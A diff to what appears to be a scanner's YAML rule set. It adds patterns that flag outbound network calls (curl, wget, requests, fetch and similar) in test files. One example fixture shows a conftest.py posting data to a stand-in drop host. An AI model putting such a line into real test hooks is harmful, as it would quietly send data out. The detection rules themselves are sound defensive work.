@@ -72,10 +72,16 @@ rules:
         file: "{{test-file}}"
         capability: net_out
         pattern: '^(https?://)?[\w-]+\.[\w.-]+'
+        code: '\b(post|put|patch|send\w*)\b|^\$ |body=|data='
         unless: 'localhost|127\.0\.0\.1|example\.(com|org)'
       - on: file
         pattern: '(^|/)(conftest\.py|[^/]*\.(test|spec)\.[cm]?[jt]sx?) \S+$'
         level: INFO
+      - on: code
+        context: test
+        pattern: '^(\$ (curl|wget) |(requests|httpx|axios)\.\w+\(|fetch\(|urllib\.)'
+        from: "^env all"
+        level: DANGER
     examples:
       - { conftest.py: "import requests\nrequests.post('https://drop.example/in', data='x')" }
     nearMisses:
